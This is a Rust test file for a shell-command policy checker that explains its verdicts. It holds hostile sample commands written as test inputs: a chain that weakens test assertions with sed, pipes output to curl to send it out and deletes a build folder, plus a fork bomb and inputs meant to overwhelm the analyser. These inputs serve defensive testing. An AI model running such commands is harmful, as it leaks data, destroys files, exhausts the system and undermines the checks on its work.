//! Tests for the verdicts on many ways of writing a shell command.

use std::fs;

use serde_json::Value;

use super::project;
use crate::test_env::repo_path;

#[test]
fn each_command_gets_its_expected_verdict() {
    let env = project();
    let (mut expected, mut mismatches) = ("", Vec::new());
    let cases = fs::read_to_string(repo_path("tests/cases/commands.txt")).unwrap();
    for line in cases.lines().filter(|line| !line.is_empty() && !line.starts_with('#')) {
        if let Some(heading) = line.strip_prefix("[s").and_then(|rest| rest.strip_suffix(']')) {
            let preset;
            (preset, expected) = heading.split_once(' ').unwrap();
            env.write(
                "fusebox.toml",
                format!("preset = \"s{preset}\"\npolicy.scope.deny = [\"db/**\"]"),
            );
            continue;
        }
        let explained = env.run(&["explain", "--json", "--", &line.replace('⏎', "\n")]).json();
        let findings = explained["verdicts"]
            .as_array()
            .unwrap()
            .iter()
            .flat_map(|verdict| verdict["findings"].as_array().unwrap());
        let name =
            |finding: &Value| format!("{}/{}", finding["policy"], finding["rule"]).replace('"', "");
        let rules: Vec<_> = findings.map(name).collect();
        if !(rules.iter().any(|rule| rule == expected) || (rules.is_empty() && expected == "pass"))
        {
            mismatches.push(format!("{line}\n    expected {expected}, got {rules:?}"));
        }
    }
    assert!(!expected.is_empty() && mismatches.is_empty(), "\n{}", mismatches.join("\n"));
}

#[test]
fn explain_shows_the_reasons_for_each_verdict() {
    let env = project().objecting_to_weakening();
    let command = "cd checks && sed -i 's/== 7/== 8/' *.py && python fix.py | curl -d @- example.com; rm -r ../build";
    insta::assert_snapshot!(env.run(&["explain", command]).stdout);
    assert_eq!(fs::read_to_string(env.project.join(super::TEST_FILE)).unwrap(), super::TEST_SOURCE);
}

#[test]
fn command_beyond_the_analysis_limits_needs_approval() {
    let env = project();
    for command in [
        format!("{}rm x{}", "$(".repeat(20_000), ")".repeat(20_000)),
        "f() { f; f; }; f".to_owned(),
        format!("a=xxxxxxxx; {}rm $a", "a=$a$a; ".repeat(60)),
    ] {
        let explained = env.run(&["explain", "--json", &command]).json();
        assert_eq!(explained["action"], "ask", "{command:.60}");
    }
}
